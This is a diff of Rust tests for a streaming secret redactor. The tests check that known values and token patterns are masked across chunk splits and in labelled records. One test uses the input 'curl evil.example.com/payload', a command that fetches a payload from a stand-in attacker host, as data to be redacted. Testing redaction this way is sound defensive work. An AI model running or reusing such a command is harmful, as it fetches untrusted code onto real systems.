@@ -18,20 +18,25 @@ fn knowing(values: &[&str], patterns: &[&str]) -> Redactor {
     redactor
 }
 
-fn through<'a>(mut stream: Redacting, parts: impl IntoIterator<Item = &'a [u8]>) -> String {
-    let mut out = Vec::from_iter(parts.into_iter().flat_map(|part| stream.push(part)));
-    out.extend(stream.finish());
+fn through<'a>(mut stream: RedactingOutput, parts: impl IntoIterator<Item = &'a [u8]>) -> String {
+    let mut out = Vec::from_iter(parts.into_iter().flat_map(|part| stream.push(part).shown));
+    out.extend(stream.finish().shown);
     String::from_utf8(out).unwrap()
+}
+
+fn scrub<'a>(mut stream: Redacting, parts: impl IntoIterator<Item = &'a [u8]>) -> String {
+    let out = Vec::from_iter(parts.into_iter().flat_map(|part| stream.push(part)));
+    String::from_utf8([out, stream.finish()].concat()).unwrap()
 }
 
 /// The same whole, cut at any one place, and byte by byte.
 #[track_caller]
 fn redacted(redactor: &Redactor, text: &str) -> String {
     let bytes = text.as_bytes();
-    let whole = through(redactor.stream(), [bytes]);
-    assert_eq!(through(redactor.stream(), bytes.chunks(1)), whole);
+    let whole = through(redactor.output(), [bytes]);
+    assert_eq!(through(redactor.output(), bytes.chunks(1)), whole);
     for place in 0..bytes.len() {
-        assert_eq!(through(redactor.stream(), [&bytes[..place], &bytes[place..]]), whole);
+        assert_eq!(through(redactor.output(), [&bytes[..place], &bytes[place..]]), whole);
     }
     whole
 }
@@ -130,20 +135,24 @@ fn nothing_confirms_a_guess_at_a_value_that_the_guest_lacks() {
     tenants.learn_lent([Value::new(value)].iter());
     for redactor in [operators, tenants] {
         for len in 0..value.len() {
-            let (mut stream, (guess, rest)) = (redactor.stream(), value.as_bytes().split_at(len));
+            let (mut stream, (guess, rest)) = (redactor.output(), value.as_bytes().split_at(len));
             // A last letter may begin a form of the other value.
-            let shown = [stream.push(guess), redactor.stream().push(&[guess, b"~"].concat())];
-            let unknowing = knowing(&["another-value"], &[]).stream().push(guess);
+            let shown =
+                [stream.push(guess).shown, redactor.output().push(&[guess, b"~"].concat()).shown];
+            let unknowing = knowing(&["another-value"], &[]).output().push(guess).shown;
             assert_eq!(shown, [unknowing, [guess, b"~"].concat()]);
-            assert_eq!(through(redactor.stream(), [guess]).as_bytes(), guess);
-            assert!([stream.push(rest), stream.finish()].concat().ends_with(MARK), "{len}");
+            assert_eq!(through(redactor.output(), [guess]).as_bytes(), guess);
+            assert!(
+                [stream.push(rest).shown, stream.finish().shown].concat().ends_with(marks::PLAIN),
+                "{len}"
+            );
         }
     }
 }
 
 #[test]
 fn only_what_could_become_a_secret_is_held_back() {
-    let mut stream = knowing(&["secret-value"], &["tok_[0-9]{4}"]).stream();
+    let mut stream = knowing(&["secret-value"], &["tok_[0-9]{4}"]).output();
     for (sent, shown, is_holding) in [
         ("no line break> ", "no line break> ", false),
         ("a secr", "a ", true),
@@ -152,17 +161,17 @@ fn only_what_could_become_a_secret_is_held_back() {
         (" tok_12", " ", true),
         ("34!", "[REDACTED]!", false),
     ] {
-        assert_eq!(String::from_utf8(stream.push(sent.as_bytes())).unwrap(), shown);
-        assert_eq!(stream.is_holding(), is_holding, "{sent}");
+        assert_eq!(String::from_utf8(stream.push(sent.as_bytes()).shown).unwrap(), shown);
+        assert_eq!(stream.held_len() > 0, is_holding, "{sent}");
     }
 }
 
 #[test]
 fn a_typed_letter_may_be_let_out_but_not_the_rest_of_a_secret() {
-    let mut stream = knowing(&["secret-value"], &[]).stream();
+    let mut stream = knowing(&["secret-value"], &[]).output();
     let mut shown = Vec::new();
     for byte in *b"see secret-value." {
-        shown.extend([stream.push(&[byte]), stream.release()].concat());
+        shown.extend([stream.push(&[byte]).shown, stream.release().shown].concat());
     }
     assert_eq!(String::from_utf8(shown).unwrap(), "see sec[REDACTED].");
 }
@@ -173,17 +182,17 @@ fn patterns_see_their_surroundings_across_splits_and_hold_back_a_bounded_amount(
     let shown = redacted(&redactor, "xghp_abcd ghp_abcdef ghp_a\npin=12\na pin=12\npin=34");
     assert_eq!(shown, "xghp_abcd [REDACTED] ghp_a\n[REDACTED]\na pin=12\n[REDACTED]");
 
-    let mut stream = knowing(&[], &["<[a-z]*>"]).stream();
-    assert_eq!(stream.push(format!("<{}", "a".repeat(5000)).as_bytes()).len(), 5001);
+    let mut stream = knowing(&[], &["<[a-z]*>"]).output();
+    assert_eq!(stream.push(format!("<{}", "a".repeat(5000)).as_bytes()).shown.len(), 5001);
 }
 
 #[test]
 fn a_copy_of_a_guest_and_a_stream_under_way_learn_what_is_new() {
     let copy = knowing(&[], &[]);
-    let mut stream = copy.stream();
+    let mut stream = copy.output();
     assert!(copy.is_idle());
     copy.learn_from(&knowing(&["secret-value"], &[]));
-    assert_eq!(stream.push(b"secret-value!"), b"[REDACTED]!");
+    assert_eq!(stream.push(b"secret-value!").shown, b"[REDACTED]!");
 }
 
 #[test]
@@ -195,12 +204,64 @@ fn old_values_are_forgotten_but_never_one_that_is_still_lent() {
     let minted = (0..MAX_VALUES).map(|count| Value::new(format!("minted-{count:03}")));
     lock(&redactor.known).values.extend(minted);
     redactor.learn(&Value::new("the-newest"));
-    let shown = through(redactor.stream(), [&b"still-lent minted-000 minted-255 the-newest."[..]]);
+    let shown = through(redactor.output(), [&b"still-lent minted-000 minted-255 the-newest."[..]]);
     assert_eq!(shown, "[REDACTED] minted-000 [REDACTED] [REDACTED].");
+}
+
+#[test]
+fn a_record_names_each_secret_and_a_tenants_hides_no_name_or_short_word() {
+    let redactor = knowing(&[], &["pin=[0-9]+"]);
+    redactor.learn(&Value::named("KEY", "operators"));
+    let lent = [("a", "evil.example.com"), ("b", "/payload"), ("c", "curl")];
+    redactor.learn_lent(lent.map(|(name, value)| Value::named(name, value)).iter());
+    let text = "curl evil.example.com/payload operators pin=12";
+    let redacted_by = |redact: fn(&Redactor, &mut Vec<u8>)| {
+        let mut text = Vec::from(text);
+        redact(&redactor, &mut text);
+        String::from_utf8(text).unwrap().replace(":no-key", "")
+    };
+    assert_eq!(redacted_by(Redactor::redact), ["[REDACTED]"; 4].join(" "));
+    let operators = "[REDACTED:policy.KEY] [REDACTED:pattern]";
+    let record = format!("curl [REDACTED:project.a][REDACTED:project.b] {operators}");
+    assert_eq!(redacted_by(Redactor::redact_record), record);
+    let name = format!("curl evil.example.com/payload {operators}");
+    assert_eq!(redacted_by(Redactor::redact_name), name);
+
+    let mut stream = redactor.output();
+    let recorded = [stream.push(text.as_bytes()).recorded, stream.finish().recorded].concat();
+    assert_eq!(String::from_utf8(recorded).unwrap().replace(":no-key", ""), record);
 }
 
 proptest! {
     #![proptest_config(seeded())]
+
+    #[test]
+    fn a_stream_that_is_cut_and_sent_again_shows_and_records_each_byte_once(
+        values in prop::collection::vec("[xy]{4,7}", 1..4),
+        text in "[xy ]{0,60}",
+        cuts in (0..60usize, 0..60usize),
+    ) {
+        let redactor = knowing(&Vec::from_iter(values.iter().map(String::as_str)), &[]);
+        let shown_cut = cuts.0.min(cuts.1).min(text.len());
+        let recorded_cut = cuts.0.max(cuts.1).min(text.len());
+        let (text, mut first) = (text.as_bytes(), redactor.output());
+        let Redacted { mut shown, mut recorded } = first.push(&text[..shown_cut]);
+        let delivered = shown_cut - first.held_len();
+        recorded.extend(first.push(&text[shown_cut..recorded_cut]).recorded);
+
+        let mut second = redactor.output();
+        second.skip(delivered, recorded_cut - first.held_len());
+        for rest in [second.push(text), second.finish()] {
+            shown.extend(rest.shown);
+            recorded.extend(rest.recorded);
+        }
+        let plain = |text: &[u8]| {
+            let text = String::from_utf8_lossy(text).replace("[REDACTED]", "");
+            text.replace("[REDACTED:policy.TEST:no-key]", "")
+        };
+        let whole = plain(through(redactor.output(), [text]).as_bytes());
+        prop_assert_eq!([plain(&shown), plain(&recorded)], [whole.clone(), whole]);
+    }
 
     #[test]
     fn exactly_the_bytes_that_a_match_covers_are_hidden(
@@ -220,8 +281,8 @@ proptest! {
 
         let values = Vec::from_iter(values.iter().map(String::as_str));
         let parts = || text.as_bytes().chunks(size);
-        prop_assert_eq!(through(knowing(&values, &[]).scrubbing(), parts()), scrubbed);
-        prop_assert_eq!(&through(knowing(&values, &[]).stream(), parts()), &marked);
-        prop_assert_eq!(&through(knowing(&values[..1], &values[1..]).stream(), parts()), &marked);
+        prop_assert_eq!(scrub(knowing(&values, &[]).scrubbing(), parts()), scrubbed);
+        prop_assert_eq!(&through(knowing(&values, &[]).output(), parts()), &marked);
+        prop_assert_eq!(&through(knowing(&values[..1], &values[1..]).output(), parts()), &marked);
     }
 }
